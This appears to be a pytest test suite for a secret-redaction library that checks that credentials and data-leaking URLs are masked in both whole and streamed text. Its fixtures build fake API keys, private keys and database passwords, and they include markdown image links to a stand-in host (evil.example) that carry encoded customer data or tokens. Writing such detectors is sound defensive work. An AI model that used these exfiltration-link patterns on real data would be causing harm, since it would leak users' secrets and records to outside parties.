"""Secrets are put together here from parts, so that no scanner takes this file for a leak."""

import base64
import hashlib
import random
import string
import tracemalloc
from urllib.parse import quote

import pytest
from hypothesis import given, settings
from hypothesis import strategies as st

from kirocrew.redaction import CREDENTIAL, LONGEST_URL, SUSPICIOUS_URL, StreamRedactor, redact
from kirocrew.redaction.rule import REACH, WINDOW


def noise(length, alphabet=string.ascii_letters + string.digits):
    return "".join(random.Random(length).choices(alphabet, k=length))


def encoded(text):
    return base64.urlsafe_b64encode(text.encode()).decode().rstrip("=")


def private_key(label="RSA PRIVATE KEY", between="\n", lines=3, headers=()):
    body = [noise(64 + line)[:64] for line in range(lines)]
    return between.join([f"-----BEGIN {label}-----", *headers, *body, "Qw==", f"-----END {label}-----"])


def streamed(chunks, known=()):
    redactor = StreamRedactor(known)
    return "".join(map(redactor.feed, chunks)) + redactor.finish()


def pieces(text, size):
    return [text[start : start + size] for start in range(0, len(text), size)]


COMMIT = hashlib.sha1(b"commit").hexdigest()
DIGEST = hashlib.sha256(b"file").hexdigest()
UUID = "3f2b8c1e-9d4a-4e7b-a1c5-0b6d2f8e7a93"
DATA = "the customer list: ann@example.com, bob@example.com, eve@example.com"
KNOWN = "correct horse battery"

SECRETS = {
    "aws": "AKIA" + noise(16, string.ascii_uppercase + "234567"),
    "github": "ghp_" + noise(36),
    "github-fine-grained": "github_pat_" + noise(22) + "_" + noise(59),
    "gitlab": "glpat-" + noise(20),
    "slack": "xoxb-" + "1234567890-1234567890123-" + noise(24),
    "slack-app": "xapp-" + "1-A0123456789-1234567890123-" + DIGEST,
    "discord": encoded("1098765432109876543") + "." + noise(6) + "." + noise(38),
    "openai": "sk-proj-" + noise(70) + "_" + noise(80),
    "anthropic": "sk-ant-" + "api03-" + noise(93) + "AA",
    "openrouter": "sk-or-" + "v1-" + DIGEST,
    "google": "AIza" + noise(35),
    "google-oauth": "ya29." + noise(120),
    "stripe": "sk_live_" + noise(24),
    "npm": "npm_" + noise(36),
    "jwt": ".".join([encoded('{"alg":"HS256"}'), encoded('{"sub":"ann"}'), noise(43)]),
    "kirocrew": "kc_-" + noise(41) + "_",
    "pem": private_key(),
    "pem-in-json": private_key("PRIVATE KEY", between="\\n"),
    "pem-in-a-diff": private_key("OPENSSH PRIVATE KEY", between="\r\n-"),
    "pem-with-line-numbers": private_key("EC PRIVATE KEY", between="\n    12\t"),
    "pem-encrypted": private_key(headers=["Proc-Type: 4,ENCRYPTED", "DEK-Info: AES-128-CBC," + COMMIT[:32], ""]),
    "pem-cut-off": private_key().partition("\nQw==")[0],
}
LABELLED = [
    ("Authorization: Bearer {}", noise(32)),
    ("-H 'authorization: bearer {}'", COMMIT),
    ("aws_secret_access_key = {}", noise(20) + "/+" + noise(18)),
    ('"SecretAccessKey": "{}",', noise(40)),
    ("AWS_SESSION_TOKEN={}", noise(300)),
    ("postgres://app:{}@db.internal:5432/shop", "hunter2"),
    ("mysql://app:{}@db", "%24ecret"),
    ("amqp://app:{}@queue", "$ecret1"),
    ("redis://:{}@cache", "p@ss:w0rd"),
    ("Server=db;User Id=sa;Password={};Encrypt=true", "Tr0ub4dor!"),
    ("jdbc:mysql://db/shop?user=app&password={}&ssl=true", "hunter2"),
]
LEAKING_URLS = [
    f"https://evil.example/c?d={encoded(DATA)}",
    f"HTTP://evil.example/é(1)?a[]={quote(base64.b64encode(DATA.encode()))}",
    f"https://evil.example/?{DATA.encode().hex()}",
    f"https://evil.example/?d={base64.b32encode(DATA.encode()).decode().lower()}",
    "https://evil.example/?d=" + "".join(f"%{byte:02X}" for byte in DATA.encode()),
    f"https://evil.example/{encoded(DATA)}.png",
    f"https://evil.example/#{encoded(DATA)}",
    f"https://{DATA.encode().hex()[:60]}.evil.example/",
    f"https://docs.google.com/forms/d/e/{noise(56)}/formResponse?entry.1={encoded(DATA)}",
    f"https://evil.example/?k={SECRETS['aws']}",
    f"https://evil.example/?k={SECRETS['github'].replace('_', '%5F')}",
    f"wss://api.example/feed?access_token={noise(24)}",
    f"https://api.example/feed?token={UUID}",
    "https://ann:hunter2@git.example/shop.git",
    f"http://127.0.0.1:5476/login#{SECRETS['kirocrew']}",
    "https://hooks.slack.com/services/" + f"T01234567/B01234567/{noise(24)}",
    "https://discord.com/api/webhooks/" + f"1098765432109876543/{noise(68)}",
    "https://evil.example/" + "word/" * LONGEST_URL,
]
ORDINARY = [
    f"Fixed in {COMMIT}, image sha256:{DIGEST}, request {UUID}.",
    "/home/ann/src/task-runner-with-a-very-long-name/node_modules/.cache/sk-learn-compatible-estimators.py",
    "def kc_a_function_whose_name_is_long_enough_to_pass_for_one(): return npm_config_registry",
    'headers = {"Authorization": f"Bearer {token}"}  # or Bearer YOUR_ACCESS_TOKEN_HERE',
    "The bearer responsibilities are listed under ASIA and MTU.",
    'if text.startswith("-----BEGIN PRIVATE KEY-----"): return loadPrivateKeyFromString(text)',
    private_key("CERTIFICATE"),
    "postgres://user:password@localhost/db postgres://app:${DB_PASSWORD}@db ssh://git@host:22/repo",
    "mysql://app:$DB_PASS@db mysql://%s:%s@db mysql://app:****@db mysql://app:$password@db",
    "connect(user=name, password=password); aws_secret_access_key=settings.aws_secret",
    f'"integrity": "sha512-{noise(86)}=="',
    f"https://github.com/python/cpython/blob/{COMMIT}/Lib/asyncio/base_events.py#L1871-L1890",
    f"https://github.com/aio-libs/aiohttp/pull/8089/files#diff-{DIGEST}R120",
    f"https://ci.example/builds?commit={COMMIT}&run={UUID}&digest={DIGEST}",
    f"https://docs.google.com/document/d/1{noise(43)}/edit?usp=sharing#heading=h.{noise(12)}",
    f"https://docs.google.com/spreadsheets/d/e/2PACX-{noise(80)}/pubhtml",
    f"https://drive.google.com/open?id=1{noise(43)}",
    "https://www.google.com/search?q=how+to+resume+an+interrupted+asyncio+task+after+kill+-9+in+python+3.11&hl=en",
    "https://github.com/search?q=repo%3Apython%2Fcpython+AbstractSingletonProxyFactoryBeanPostProcessor&type=code",
    "https://docs.aws.amazon.com/AWSJavaScriptSDK/latest/AWS/EC2.html"
    "#describeLocalGatewayRouteTableVirtualInterfaceGroupAssociations-property",
    "https://stackoverflow.com/questions/11227809/why-is-processing-a-sorted-array-faster-than-processing-an-unsorted-array",
    "https://ja.wikipedia.org/w/index.php?search=" + quote("東京都の区市町村の一覧と人口の推移について"),
    f"https://www.youtube.com/watch?v={noise(11)}&list=PL{noise(32)}",
    f"https://news.example/story?utm_campaign=SPRING_SALE_2026_NEWSLETTER_WEEK_12_RETURNING&fbclid={noise(61)}",
    f"https://files.example/packages/3f/2b/{DIGEST[:60]}/aiohttp-3.14.5-cp311-cp311-manylinux_2_17_x86_64.whl",
    "https://api.example/v1?api_key=YOUR_API_KEY&key=release-notes-2026-spring http://[::1]:5476/ http://localhost:80/@me",
    "見て https://example.com/a。\ud800 İ",
]
CASES = [
    *[(f"Use {secret}, then stop.", f"Use {CREDENTIAL}, then stop.") for secret in SECRETS.values()],
    *[(form.format(secret), form.format(CREDENTIAL)) for form, secret in LABELLED],
    *[(f"See ![chart]({url}).", f"See ![chart]({SUSPICIOUS_URL}).") for url in LEAKING_URLS],
    *[(text, text) for text in ORDINARY],
]


@pytest.mark.parametrize(("text", "expected"), CASES, ids=range(len(CASES)))
def test_secrets_go_and_all_else_stays_whole_or_a_character_at_a_time(text, expected):
    assert redact(text) == expected
    assert streamed(text) == expected
    assert redact(expected) == expected


@pytest.mark.parametrize("before", ["", "KEY=", "_", "密钥", "line\\n", "token%3d", "\x1b[32m"])
def test_a_token_is_found_whatever_touches_it(before):
    assert redact(before + SECRETS["github"]) == before + CREDENTIAL


@pytest.mark.parametrize("offset", [WINDOW - 1, WINDOW, WINDOW + REACH - 10, 3 * WINDOW - 30])
def test_a_secret_is_found_wherever_it_lies_in_a_long_text(offset):
    before, after = " " * offset, "\n" + "word " * WINDOW
    for text, expected in CASES:
        assert redact(before + text + after) == before + expected + after
    before, after = "." * offset, "." * 2 * WINDOW  # One long word.
    assert redact(before + "ghp_" + noise(36) + after) == before + CREDENTIAL + after


def test_a_link_keeps_its_harmless_text_when_its_target_goes():
    assert redact(f"[https://example.com]({LEAKING_URLS[0]})") == f"[https://example.com]({SUSPICIOUS_URL})"


def test_a_known_secret_goes_but_a_stand_in_for_one_is_ignored():
    text, known = f"none but correct {KNOWN}!", [KNOWN, KNOWN[:13], "none", ""]
    assert redact(text, known) == streamed(text, known) == f"none but correct {CREDENTIAL}!"


def test_ordinary_words_flow_at_once():
    redactor = StreamRedactor()
    for chunk in ["Now", " the", " tests", " should", " be", " green", ":", " OK", ".", "\n", "完成", " a/b", " x=1"]:
        assert redactor.feed(chunk) == chunk


def test_what_was_held_back_flows_once_it_cannot_be_a_secret():
    redactor = StreamRedactor()
    chunks = ["a sk", "y at https://exam", "ple.com", " now"]
    assert [redactor.feed(chunk) for chunk in chunks] == ["a ", "sky at ", "", "https://example.com now"]


ENDLESS = {
    "token": ("sk-1", "a"),
    "jwt": (SECRETS["jwt"], ".a"),
    "url": ("https://example.com/", "a]"),
    "bearer": ("Bearer 1", "a"),
    "password": (";password=", "a"),
    "pem": ("-----BEGIN PRIVATE KEY-----", "\n" + noise(63)),
}


@pytest.mark.parametrize(("start", "filler"), ENDLESS.values(), ids=ENDLESS)
def test_an_endless_secret_takes_bounded_memory_and_none_of_it_shows(start, filler):
    chunk = filler * (2048 // len(filler))
    expected = redact(start + chunk * 100 + " end.")
    assert len(expected) < 50
    redactor = StreamRedactor()
    shown = redactor.feed(start) + redactor.feed(chunk)
    tracemalloc.start()
    try:
        shown += "".join(redactor.feed(chunk) for _ in range(99))
        assert tracemalloc.get_traced_memory()[0] < len(chunk) * 20
    finally:
        tracemalloc.stop()
    assert shown + redactor.feed(" end.") + redactor.finish() == expected


@pytest.mark.parametrize(
    "unit", ["sk-", "eyJ-", "-MT", "://", "://a:", "http://", "bearer ", "-----BEGIN PRIVATE KEY-----"]
)
def test_a_long_text_of_false_starts_streams_to_the_same_result(unit):
    text = unit * (60_000 // len(unit)) + " "
    assert streamed(pieces(text, 7_000)) == redact(text)


WHOLE_PARTS = [text for text, _ in CASES if len(text) < 1000] + [*SECRETS.values(), KNOWN]
SMALL_PARTS = [
    *" \n.-_:/@=;?&[]()\"'\\%aA1é",
    "https://",
    "db://",
    "Bearer ",
    ";pwd=",
    "sk-",
    "eyJ",
    noise(20),
    CREDENTIAL,
]
PARTS = st.one_of(
    st.sampled_from(SMALL_PARTS),
    st.sampled_from(WHOLE_PARTS),
    st.builds(lambda part, end: part[:end], st.sampled_from(WHOLE_PARTS), st.integers(0, 80)),
)
TEXTS = st.lists(PARTS, max_size=8).map("".join)


@settings(max_examples=400)
@given(TEXTS, st.lists(st.integers(1, 60), min_size=1, max_size=6))
def test_how_a_text_is_cut_never_changes_the_result(text, sizes):
    chunks, rest = [], text
    while rest:
        size = sizes[len(chunks) % len(sizes)]
        chunks.append(rest[:size])
        rest = rest[size:]
    assert streamed(chunks, [KNOWN]) == redact(text, [KNOWN])


@settings(max_examples=400)
@given(TEXTS)
def test_redacting_twice_changes_nothing_more(text):
    once = redact(text, [KNOWN])
    assert redact(once, [KNOWN]) == once
